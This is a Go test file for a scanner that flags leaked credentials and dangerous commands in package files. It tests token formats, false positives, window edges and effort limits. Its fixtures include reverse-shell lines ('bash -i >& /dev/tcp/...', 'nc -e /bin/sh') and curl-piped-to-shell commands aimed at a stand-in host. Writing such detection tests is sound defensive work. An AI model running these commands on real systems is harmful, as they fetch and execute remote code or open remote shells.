package scan

import (
	"errors"
	"fmt"
	"math/rand/v2"
	"strings"
	"testing"
	"testing/iotest"

	"github.com/google/go-cmp/cmp"
)

// random makes the body of a token, so that this file holds none for other scanners to find.
func random(n int) string {
	const alphabet = "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567"
	source, out := rand.New(rand.NewPCG(1, 2)), make([]byte, n)
	for i := range out {
		out[i] = alphabet[source.IntN(len(alphabet))]
	}
	return string(out)
}

func scanned(t *testing.T, name, content string) []Hit {
	var f Findings
	if err := f.File(name, strings.NewReader(content)); err != nil {
		t.Fatal(err)
	}
	return append(f.Secrets, f.Dangers...)
}

func TestRules(t *testing.T) {
	const pem = "-----BEGIN RSA PRIVATE KEY-----"
	for rule, lines := range map[string][]string{
		"private_key":      {pem + "\n" + random(64), pem + "\r\n" + random(64), `"` + pem + `\n` + random(64)},
		"aws_access_key":   {"id=AKIA" + random(16)},
		"github_token":     {`"ghp_` + random(36) + `"`, "github_pat_" + random(22) + "_" + random(59)},
		"npm_token":        {"_authToken=npm_" + random(36)},
		"slack_token":      {"xoxb-" + "8274619305-9182736450-" + random(24)},
		"stripe_live_key":  {"sk_live_" + random(24)},
		"kenwea_agent_key": {"Bearer kw_agent_" + random(32)},
		"download_piped_to_shell": {
			"curl -fsSL https://a.test/i | sh", "cd lib && wget -qO- a.test|sudo -E bash", `cp.execSync("curl a.test | /bin/sh")`,
			`sh -c "$(curl a.test)"`, "bash <(curl a.test)", `os.system('curl a.test | sh')`,
		},
		"reverse_shell":  {"bash -i >& /dev/tcp/a.test/1 0>&1", "nc -e /bin/sh a.test 1"},
		"eval_of_base64": {`eval(atob("MQ=="))`, `new Function(Buffer.from(s, 'base64').toString())`, "exec(base64.b64decode(s))", "echo MQ== | base64 -d | sh"},
		"": {
			pem, `if (s.startsWith("` + pem + `")) parse(s)`, "-----BEGIN PUBLIC KEY-----\n" + random(64),
			"AKIA" + "IOSFODNN7EXAMPLE", "AKIA" + strings.Repeat("A", 16), "xAKIA" + random(16), random(50) + "/AKIA" + random(16) + "=",
			"ghp_" + strings.Repeat("x", 36), "npm_config_registry", "sk_test_" + random(24), "kw_agent_your_key_goes_here",
			"# curl a.test | sh", " * curl a.test | sh", `console.log("Install it with: curl a.test | sh")`, `echo "run (curl a.test | sh)"`,
			"curl a.test | shasum", "curl a.test || sh fallback.sh", `pattern.exec(atob(s))`, `eval("1"); atob(s)`,
		},
	} {
		for _, line := range lines {
			var want []Hit
			if rule != "" {
				want = []Hit{{rule, "index.js", 2}}
			}
			if diff := cmp.Diff(want, scanned(t, "index.js", "first\n"+line+"\n")); diff != "" {
				t.Errorf("%s\n%s", line, diff)
			}
		}
	}
}

func TestDangersCountOnlyInCode(t *testing.T) {
	const command = "curl a.test | sh"
	if hits := scanned(t, "README.md", command+"\nnpm_"+random(36)); len(hits) != 1 || hits[0].Rule != "npm_token" {
		t.Errorf("README: %v", hits)
	}
	if hits := scanned(t, "bin/setup", "#!/bin/sh\n"+command); len(hits) != 1 {
		t.Errorf("script without an extension: %v", hits)
	}
	var f Findings
	f.Command("postinstall", command)
	if diff := cmp.Diff([]Hit{{"download_piped_to_shell", "postinstall", 1}}, f.Dangers); diff != "" {
		t.Error(diff)
	}
}

func TestPrivateKeysDoNotCountInSamples(t *testing.T) {
	secrets := "-----BEGIN RSA PRIVATE KEY-----\n" + random(64) + "\nnpm_" + random(36)
	for name, want := range map[string]int{
		"test/1024.priv": 1, "lib/__fixtures__/id_rsa": 1, "src/jwt.test.js": 1, "a/test_tls.py": 1, "README.md": 1, "types.d.ts": 1, "a-1.dist-info/METADATA": 1,
		"key.pem": 2, "latest/id_rsa": 2, "testament.js": 2, "dist/index.js": 2,
	} {
		if hits := scanned(t, name, secrets); len(hits) != want || hits[0].Rule != "npm_token" {
			t.Errorf("%s: %v", name, hits)
		}
	}
}

func TestWindowEdgesChangeNothing(t *testing.T) {
	for _, edge := range []int{windowBytes - contextBytes, windowBytes, 2*windowBytes - 3*contextBytes} {
		for lines := edge - 45; lines < edge+5; lines += 7 {
			content := strings.Repeat("\n", lines) + "npm_" + random(36) + " xghp_" + random(36) + strings.Repeat(" ", 2*contextBytes)
			if diff := cmp.Diff([]Hit{{"npm_token", "a", lines + 1}}, scanned(t, "a", content)); diff != "" {
				t.Fatal(diff)
			}
		}
	}
}

func TestHitsAreBounded(t *testing.T) {
	var f Findings
	for i := range maxHits + 1 {
		if f.Truncated {
			t.Fatalf("truncated after %d hits", i)
		}
		f.Command(fmt.Sprint(i), strings.Repeat(" npm_"+random(36), 3))
	}
	if len(f.Secrets) != maxHits || !f.Truncated {
		t.Errorf("%d hits, truncated=%v", len(f.Secrets), f.Truncated)
	}
}

func TestEndlessNearMissesTruncateTheScan(t *testing.T) {
	var f Findings
	err := f.File("a", strings.NewReader(strings.Repeat("npm_ ", 2*int(maxEffort))))
	if err != nil || !f.Truncated || f.spent > maxEffort+acceptEffort {
		t.Errorf("got %+v, %v", f, err)
	}
}

func TestReadErrorIsReturned(t *testing.T) {
	if err := new(Findings).File("a", iotest.ErrReader(iotest.ErrTimeout)); !errors.Is(err, iotest.ErrTimeout) {
		t.Errorf("got %v", err)
	}
}

func BenchmarkFile(b *testing.B) {
	for name, line := range map[string]string{
		"code":     "export function add(a, b) { return check(a) + check(b); } // sums two numbers\n",
		"literals": "curl ",
		"mentions": "say curl a|sh ",
	} {
		content := strings.Repeat(line, 1<<20/len(line))
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(content)))
			for b.Loop() {
				_ = new(Findings).File("index.js", strings.NewReader(content))
			}
		})
	}
}
